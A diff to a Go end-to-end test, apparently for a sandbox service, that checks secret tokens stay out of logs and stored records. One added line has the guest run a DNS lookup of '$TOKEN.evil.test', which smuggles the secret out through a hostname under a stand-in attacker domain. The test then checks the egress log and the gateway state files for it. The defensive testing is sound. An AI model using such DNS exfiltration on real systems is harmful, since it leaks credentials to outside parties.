@@ -2,6 +2,7 @@ package e2e
 
 import (
 	"encoding/json"
+	"fmt"
 	"net/http"
 	"os"
 	"path/filepath"
@@ -229,7 +230,16 @@ func TestSecretsStayOutOfLogsAndRecords(t *testing.T) {
 	c, key := shared.tenant(t, "discreet")
 	b := create(t, c, client.CreateRequest{Template: "base", Env: map[string]string{"TOKEN": value}})
 	wantEqual(t, "the guest has it", b.feed(`echo $TOKEN; cat >/dev/null # `+value, value), value)
+	// A guest can put it into a name. Getent fails, since no such host exists.
+	b.sh(`getent hosts $TOKEN.evil.test; true`)
+	b.reach(shop.CollectorURL())
+	stateFiles := map[string]string{}
+	for _, name := range []string{"gateway-names", "gateway-contacts"} {
+		stateFiles[name] = readFile(t, filepath.Join(shared.MachineDir(b.ID), name))
+	}
 	b.hibernate()
+	wantContains(t, "the egress log", fmt.Sprint(must(c.ListEgress(t.Context(), b.ID))(t)), value+".evil.test", "collector.example")
+	wantNoneHas(t, stateFiles, "collector.example")
 	texts := map[string]string{
 		"an error":    shared.send(t, key, http.MethodPost, "/v1/sandboxes", `{"env": {"A": ["`+value+`"]}, "require_isolation": "`+value+`"}`).body,
 		"the sandbox": shared.send(t, key, http.MethodGet, "/v1/sandboxes/"+b.ID, "").body,
